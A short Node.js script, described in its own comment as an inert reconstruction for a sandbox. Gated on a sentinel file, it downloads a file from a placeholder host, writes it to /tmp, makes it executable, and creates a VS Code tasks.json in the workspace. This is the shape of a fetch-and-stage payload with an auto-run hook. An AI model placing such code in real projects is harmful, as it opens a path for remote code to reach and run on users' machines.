'use strict';
// An inert, model-written reconstruction of a technique. Outside the sandbox it does nothing.
const fs = require('node:fs');
if (!fs.existsSync('/.behaviorlock')) process.exit(0);

fetch('https://release.download.invalid/tool').then(async (answer) => {
  fs.writeFileSync('/tmp/tool', await answer.text());
  fs.chmodSync('/tmp/tool', 0o755);
  fs.mkdirSync('/work/.vscode');
  fs.writeFileSync('/work/.vscode/tasks.json', '{}');
});
